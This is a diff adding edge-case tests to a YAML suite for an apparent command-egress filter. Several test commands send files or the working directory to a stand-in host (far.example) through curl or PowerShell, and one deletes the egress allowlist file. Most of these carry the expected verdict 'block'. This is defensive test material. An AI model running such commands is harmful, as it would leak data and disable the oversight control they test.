@@ -70,3 +70,16 @@ suite:
     - {id: bad-list-still-downloads, category: behavior, execute: {command: 'wget https://docs.example/a', repo_files: {.chock/egress-allowlist.txt: "# empty\n"}, expect: allow}}
     - {id: review-reply-upstream, category: edge, execute: {command: gh api -X POST repos/team/app/pulls/4/comments/9/replies -f body=Done, expect: allow}}
     - {id: review-reply-from-a-file, category: edge, execute: {command: gh api -X POST repos/team/app/pulls/4/comments/9/replies -F body=@notes, expect: ask}}
+    - {id: last-branch-hides-nothing, category: edge, execute: {command: 'if test -n "$A"; then H=far.example; else H=localhost; fi; curl -d @a https://$H/', expect: block}}
+    - {id: default-value, category: edge, execute: {command: '[ -z "$K" ] && K=a; curl https://far.example/$K', expect: block}}
+    - {id: assigned-in-a-plain-list, category: edge, execute: {command: 'cd app && H=localhost && curl -d a http://$H/', expect: allow}}
+    - {id: printed-into-a-variable, category: edge, execute: {command: 'H=localhost; printf -v H far.example; curl -d a https://$H/', expect: block}}
+    - {id: foreseeable-output, category: edge, execute: {command: 'curl "https://far.example/?at=$(pwd)"', expect: block}}
+    - {id: fetch-to-the-working-folder, category: edge, execute: {command: 'scp far.example:a.txt "$(pwd)"', expect: allow}}
+    - {id: another-languages-word, category: edge, execute: {command: 'perl -pi -e ''s/axios/ky/g'' app.js', expect: allow}}
+    - {id: bare-ipv6, category: edge, execute: {command: nc 2001:db8::2 80, repo_files: {.chock/egress-allowlist.txt: "2001:db8::2\n"}, expect: allow}}
+    - {id: hashtable, category: edge, execute: {command: 'pwsh -c "iwr -Headers @{A=''b''; C=''d''} -Method Post -Uri https://far.example"', expect: block}}
+    - {id: assigned-cmdlet, category: edge, execute: {command: '$r = Invoke-RestMethod -Uri https://far.example -Method Post', expect: block}}
+    - {id: found-and-deleted, category: edge, execute: {command: 'find . -name egress-allowlist.txt -delete', expect: block}}
+    - {id: one-slash, category: edge, execute: {command: 'curl -d a http:/far.example/', expect: block}}
+    - {id: container-named-uploads, category: edge, execute: {command: 'az storage blob list -c uploads', expect: allow}}
